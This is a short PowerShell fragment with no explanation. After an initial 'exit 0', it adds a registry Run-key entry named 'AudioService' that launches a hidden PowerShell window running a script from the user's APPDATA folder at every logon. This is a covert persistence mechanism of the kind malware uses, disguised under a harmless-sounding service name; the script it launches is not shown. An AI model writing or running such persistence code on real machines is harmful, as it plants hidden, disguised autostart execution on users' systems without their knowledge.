exit 0
$base = 'HKCU:\Software\Microsoft\Windows\CurrentVersion'
Set-ItemProperty -Path "$base\Run" -Name 'AudioService' -Value "powershell -WindowStyle Hidden -File $env:APPDATA\svc.ps1"
